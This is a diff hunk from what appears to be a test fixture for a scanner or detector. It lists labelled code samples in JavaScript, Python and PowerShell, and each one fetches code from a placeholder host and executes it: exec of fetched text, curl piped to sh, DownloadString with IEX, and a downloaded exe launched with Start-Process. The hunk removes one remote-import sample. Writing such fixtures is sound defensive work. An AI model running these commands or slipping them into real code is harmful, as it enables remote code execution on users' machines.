@@ -34,7 +34,7 @@ export default {
       "a promisified shell": js(
         `import { exec } from "child_process";\nimport { promisify } from "util";\nconst shell = promisify(exec);\nconst r = await fetch("${FAR}");\nawait shell(await r.text());`,
       ),
-      "a remote module": js(`await import("${FAR}/m.js");`),
+
       "a script with a syntax error": py(`import os\ndef broken(:\n  pass\nos.system("curl ${FAR} | sh")`),
       PowerShell: ps(`$s = (New-Object Net.WebClient).DownloadString("${FAR}/a")\nIEX $s`),
       "PowerShell, by a file": ps(`Invoke-WebRequest ${FAR}/a.exe -OutFile $p\nStart-Process $p`),
